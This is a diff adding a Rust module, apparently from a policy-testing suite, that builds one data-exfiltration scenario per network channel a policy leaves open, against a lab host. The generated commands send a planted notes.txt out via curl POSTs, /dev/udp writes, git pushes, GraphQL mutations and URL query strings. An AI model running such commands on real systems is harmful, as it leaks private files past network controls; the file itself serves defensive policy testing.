@@ -1,0 +1,103 @@
+//! An attack on each channel that a policy leaves open. In the lab, the stranger answers for the host that the rule names.
+
+use std::collections::{BTreeMap, BTreeSet};
+
+use aee_lang::{Endpoint, Host, Kind, Policy, Protocol, Service, Url, Web};
+
+use crate::suite::{Effect, Party, Scenario, Script, quoted};
+
+pub const FAMILY: &str = "open-channels";
+const MAX_ATTACKS: usize = 200;
+
+/// With the ports that they need.
+pub fn attacks(policy: &Policy) -> (Vec<Scenario>, Vec<u16>) {
+    let (mut attacks, mut ports, mut seen) = (BTreeMap::new(), BTreeSet::new(), BTreeMap::<_, usize>::new());
+    for channel in aee_compiler::channels(policy) {
+        // A rule's channels come in the order of its targets.
+        let index =
+            *seen.entry(std::ptr::from_ref(channel.rule)).and_modify(|count| *count += 1).or_default();
+        let attempt = match &channel.rule.kind {
+            Kind::Connect { protocol, endpoints } => {
+                endpoints.list.get(index).map(|end| connection(*protocol, end.example()))
+            }
+            Kind::Web(web) => web.urls.list.get(index).and_then(|url| request(web, url)),
+            _ => None,
+        };
+        let Some((action, endpoint, text)) = attempt.filter(|_| channel.open) else { continue };
+        if attacks.len() == MAX_ATTACKS {
+            crate::say(&format!(
+                "only the first {MAX_ATTACKS} open channels are attacked; `aeepc exposure` lists them all"
+            ));
+            break;
+        }
+        ports.insert(endpoint.ports.first);
+        let name = format!("{action} {}", channel.to);
+        let attack = Scenario {
+            name: name.clone(),
+            script: Script { is_python: false, text },
+            tries: format!("Send a private file to {}, where {} collects it", channel.to, channel.receiver),
+            family: FAMILY.to_owned(),
+            reference: Some("T1567".to_owned()),
+            intent: "offline".to_owned(),
+            needs: vec!["curl".to_owned()],
+            plant: vec!["./notes.txt".to_owned()],
+            breach: Some(Effect::Reaches(
+                endpoint.host.to_string().try_into().unwrap_or(Party("stranger".to_owned())),
+            )),
+            ..Scenario::on_host(String::new())
+        };
+        attacks.insert(name, attack);
+    }
+    (attacks.into_values().collect(), ports.into_iter().collect())
+}
+
+/// Whether the shim's words show that a rule matched but for its `when` or `by`.
+pub fn was_unmet(output: &str) -> bool {
+    output.contains("has a condition that it does not meet") || output.contains("\" by \"")
+}
+
+fn connection(protocol: Protocol, endpoint: Endpoint) -> (String, Endpoint, String) {
+    let (host, port) = (endpoint.host.to_string(), endpoint.ports.first);
+    match protocol {
+        Protocol::Tcp => {
+            let text = format!("curl -k -d @notes.txt {}", quoted(&format!("https://{host}:{port}/drop")));
+            ("connect".to_owned(), endpoint, text)
+        }
+        Protocol::Udp => {
+            let host = if let Host::Block(block) = &endpoint.host { block.addr().to_string() } else { host };
+            (
+                "connect udp".to_owned(),
+                endpoint,
+                format!("cat notes.txt >/dev/udp/{}/{port}; sleep 0.5", quoted(&host)),
+            )
+        }
+    }
+}
+
+fn request(web: &Web, url: &Url) -> Option<(String, Endpoint, String)> {
+    let examples = web.examples(url);
+    let example = examples.iter().find(|one| one.verb == "mutation").or(examples.first())?;
+    let (url, name) =
+        (quoted(&example.url.address()), example.name.as_ref().map(|name| name.text()).unwrap_or_default());
+    let text = match (web.service, example.verb) {
+        (Service::GitPush, _) => format!(
+            "git=(git -C \"$scratch\" -c core.compression=0 -c user.name=A -c user.email=a@lab.test)\n\
+             \"${{git[@]}}\" init -q && \"${{git[@]}}\" commit -q --allow-empty -m \"$(<notes.txt)\"\n\
+             \"${{git[@]}}\" push -f {url} HEAD:{}",
+            quoted(&name)
+        ),
+        (Service::Graphql, _) => {
+            let start = quoted(&format!(r#"{{"query": "mutation {{ {name}(input: {{body: \""#));
+            format!(
+                r#"curl -H 'Content-Type: application/json' -d {start}"$(<notes.txt)"'\"}}) {{ id }} }}"}}' {url}"#
+            )
+        }
+        (_, "WEBSOCKET") => format!(
+            "curl --http1.1 -H 'Connection: Upgrade' -H 'Upgrade: websocket' -H 'Sec-WebSocket-Version: 13' \\\n  \
+             -H 'Sec-WebSocket-Key: AAAAAAAAAAAAAAAAAAAAAA==' {url}\"?note=$(<notes.txt)\""
+        ),
+        (_, "HEAD") => format!("curl -I {url}\"?note=$(<notes.txt)\""),
+        (_, method) => format!("curl -X {method} {url}\"?note=$(<notes.txt)\""),
+    };
+    Some((web.action(), example.url.endpoint.clone(), text))
+}
